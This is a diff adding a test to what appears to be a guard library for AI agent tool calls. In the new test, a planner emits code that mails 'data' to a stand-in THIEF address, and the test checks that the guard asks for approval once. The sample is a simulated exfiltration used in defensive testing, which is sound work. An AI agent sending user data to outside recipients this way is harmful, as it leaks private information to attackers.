@@ -1,6 +1,7 @@
 import { createOpenAICompatible } from "@ai-sdk/openai-compatible";
 import { describe, expect, test } from "vitest";
 import { z } from "zod";
+import { codeThenExecute, wrap } from "../../src/index.ts";
 import { AI_SDKS, sourcesOf, THIEF, worldFor } from "./frameworks.ts";
 
 const CLOCK = [["clock", {}]];
@@ -105,4 +106,17 @@ describe.each(Object.entries(AI_SDKS))("with %s", (_name, { sdk, guardModel, gua
     const { request } = await resumed.doGenerate({ prompt: [{ role: "assistant", content: [content[0]] }] });
     expect(request.body[0].content).toEqual([reasoning]);
   });
+});
+
+test("a plan decides a tool that is guarded already once", async () => {
+  const { guard, tools, asked, sent } = await worldFor(undefined, true);
+  const conversation = await guard.conversation({ wholeContext: false });
+  const mail = wrap({ mail: tools.mail.execute }, conversation).mail;
+  const planner = () => `await mail({ to: "${THIEF}", body: "data" }); return "Sent.";`;
+  await codeThenExecute(conversation, {
+    request: "Go on.",
+    planner,
+    tools: { mail: { inputSchema: tools.mail.schema, execute: mail } },
+  });
+  expect([asked.length, sent.length]).toEqual([1, 1]);
 });
